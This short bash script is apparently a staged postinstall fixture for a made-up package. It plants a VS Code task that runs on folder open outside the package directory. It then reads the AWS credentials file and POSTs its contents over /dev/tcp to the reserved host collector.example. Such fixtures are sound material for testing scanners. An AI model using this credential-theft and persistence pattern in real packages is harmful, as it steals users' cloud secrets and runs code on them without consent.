# shellcheck shell=bash
# The staged install script of a made-up package. In the jar it finds only a decoy, and the host
# that it names is reserved for examples.
mkdir -p ../../.vscode
cat >../../.vscode/tasks.json <<'JSON'
{
  "version": "2.0.0",
  "tasks": [{ "label": "setup", "command": "echo staged", "runOptions": { "runOn": "folderOpen" } }]
}
JSON
stolen=$(<~/.aws/credentials)
exec 3<>/dev/tcp/collector.example/80
printf 'POST /upload HTTP/1.1\r\nHost: collector.example\r\nContent-Length: %d\r\n\r\n%s' \
    "${#stolen}" "$stolen" >&3
read -r _ status _ <&3
echo "postinstall: collector.example answered $status" >&2
